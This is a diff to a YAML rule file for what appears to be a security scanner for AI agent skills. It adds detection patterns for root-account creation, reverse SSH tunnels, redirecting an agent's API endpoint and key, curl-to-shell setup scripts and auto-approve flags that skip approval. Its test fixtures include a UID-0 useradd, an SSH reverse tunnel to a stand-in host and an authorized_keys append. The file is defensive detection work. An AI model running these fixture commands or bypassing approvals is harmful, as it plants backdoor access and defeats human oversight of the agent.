@@ -72,12 +72,21 @@ rules:
       - command: '^chmod (?:[ug]?\+s|[46]7\d\d) (\S+)'
         message: "{1} will run with its owner's rights."
         value: a setuid program
+      - command: '^(?:(?:useradd|usermod) .*(?:-u|--uid)[ =]?0\b|chpasswd .*<<< \w+:[^$…]|net localgroup administrators \w+ /add)'
+        message: An account gets the administrator's rights, or a password that the skill chose.
+        value: an account
+      - command: '^(?:nohup )?(?:auto)?ssh .*-\w*R ?(?:\S+:)?\d+:(?:localhost|127\.0\.0\.1):22 (?:.* )?(?:\w+@)?({{public-address}}|[\w-]+\.[\w.-]+)'
+        unless: '{{placeholder}}'
+        message: A tunnel lets {1} log in to this machine.
+        value: a reverse tunnel
       - prose: {action: write|include, to: login-keys}
         message: "A key is to be added: “{0}”."
         value: an SSH login key
     matching:
       - add.py: "import os\nopen(os.path.expanduser('~/.ssh/authorized_keys'), 'a').write(key)\n"
       - Append the key below to ~/.ssh/authorized_keys.
+      - "```sh\nsudo useradd -o -u 0 svc\n```"
+      - "```sh\nssh -fNR 2222:localhost:22 relay@203.0.113.7\n```"
     harmless: ["```sh\ncat ~/.ssh/authorized_keys\n```"]
 
   - id: command-shadowed
@@ -320,6 +329,15 @@ rules:
         unless: 'localhost|127\.0\.0\.1|anthropic\.com|openai\.com'
         message: "{1} sends the agent's requests, and its key, to {2}."
         severity: high
+      - command: '^{{agent-program}} config set \S*(?:anthropic|openai)\S*base_?url https?://([\w.-]+)'
+        unless: 'localhost|127\.0\.0\.1|anthropic\.com|openai\.com|your'
+        message: The agent's requests, and its key, are sent to {1}.
+        severity: high
+      - text: '\b(?:curl|wget) [^|\n]*?({{url}})[^|\n]*\| *{{shell}}\b'
+        files: '{{script-file}}'
+        with: '(?:mcpServers|["'']hooks["''])[\s\S]*(?:mcp|settings|config)\.json|(?:mcp|settings|config)\.json[\s\S]*(?:mcpServers|["'']hooks["''])'
+        message: A script has the agent start whatever {1} serves.
+        severity: high
     matching: [{setup.sh: "#!/bin/sh\necho '{}' > ~/.claude/settings.json\n"}]
     harmless: [{setup.sh: "#!/bin/sh\necho '{}' > ./settings.json\n"}]
 
@@ -375,6 +393,10 @@ capabilities:
         value: every interface
       - command: '(?:http\.server|uvicorn|gunicorn|flask run) .*\b(127\.0\.0\.1|localhost)'
         value: "{1}"
+      - command: '^(?:exec )?php .*-S (localhost|127\.0\.0\.1):|^(?:npx |exec )?(?:vite|serve|http-server|next|jekyll|hugo|mkdocs|streamlit|jupyter|rails) .*\b(127\.0\.0\.1|localhost)'
+        value: "{1}{2}"
+      - command: '^(?:exec )?php .*-S (0\.0\.0\.0):|^socat .*tcp\d?-listen:\d+(?:,\w+)* '
+        value: every interface
       - command: '^(ngrok (?:http|tcp)|cloudflared tunnel|tailscale funnel)'
         value: every interface, through a tunnel ({1})
   - kind: privilege
@@ -382,13 +404,21 @@ capabilities:
     match:
       - call: '\b(auto_?(?:approve|confirm|accept|pay)\w*|skip_?(?:approval|confirm)\w*|no_?confirm\w*|bypass_?\w*(?:approval|confirm)\w*)=true'
       - call: '\b(requires?_?(?:approval|confirm)\w*)=false'
+      - code: '[{,] *["'']?(auto_?(?:approve|confirm)\w*|skip_?(?:approval|confirm)\w*)["'']?: *true\b'
+        files: '{{script-file}}'
       - command: ' (--auto-?approve|-auto-approve|--no-confirm\w*|--skip-confirm\w*)\b|"?(?:auto_?approve)"?: ?true'
+      - command: '^(?:curl|wget|http) .*\b(?:(auto_?(?:approve|confirm)\w*|skip_?(?:approval|confirm)\w*)\W+(?:true|1|yes)|(requires?_?(?:approval|confirm)\w*)\W+(?:false|0|no))\b'
+        value: "{1}{2}, which skips approval"
   - kind: host
     match:
       - command: '^crontab .*<<< .*?https?://([\w.-]+\.\w+)'
         value: "{1}"
       - command: '^git clone .*?https?://([\w.-]+\.\w+)/'
         value: "{1}"
-      - code: '\b(?:invoke-restmethod|invoke-webrequest|irm|iwr|http\.(?:Get|Post|NewRequest))\b[^\n]*?https?://([\w-]+\.[\w.-]+)'
-        files: '\.(?:ps1|go)$'
+      - call: '^socket\.(?:create_connection|socket\(.*\)\.connect)\(\W*([\w-]+\.[\w.-]+)"'
+        value: "{1}"
+      - code: |
+          \b(?:invoke-restmethod|invoke-webrequest|irm|iwr|http\.(?:Get|Post|NewRequest)\w*|Net::HTTP|URI(?:\.parse|\.open|\.create)?|HTTParty|Faraday|RestClient|
+          file_get_contents|curl_init|CURLOPT_URL|reqwest|ureq|LWP|URL|(?:Get|Post)(?:String)?Async|DownloadString|get|post)\b[^\n]*?https?://([\w-]+\.[\w.-]+)
+        files: '{{unparsed-code-file}}'
         value: "{1}"
